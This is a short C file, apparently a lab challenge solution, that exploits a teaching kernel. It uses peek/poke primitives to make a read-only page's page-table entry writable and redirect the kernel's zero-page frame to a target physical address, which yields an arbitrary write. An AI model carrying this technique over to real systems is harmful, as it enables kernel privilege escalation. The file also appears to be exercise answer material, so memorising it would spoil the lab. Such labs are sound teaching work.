// SPDX-License-Identifier: MIT
#include "objects.h"

/* task: attack */
/* The kernel maps the word's page for us, in the belief that it is its page of zeros. */
int main(void)
{
	struct lab_layout kernel = kernel_layout();
	uint32_t target = lab.challenge.target, zeros = peek(kernel.zero_frame);
	volatile uint32_t *alias =
		mmap((void *)0x20000000, PAGE_BYTES, PROT_READ, MAP_PRIVATE | MAP_ANONYMOUS, -1, 0);
	uint32_t rights = mapping_at((void *)alias) + kernel.vma_page_prot;

	poke(rights, peek(rights) | PTE_W | PTE_D);
	poke(kernel.zero_frame, to_physical(target) / PAGE_BYTES);
	(void)*alias;
	poke(kernel.zero_frame, zeros);
	alias[target % PAGE_BYTES / 4] = lab.challenge.value;
	return 0;
}
/* end of task */
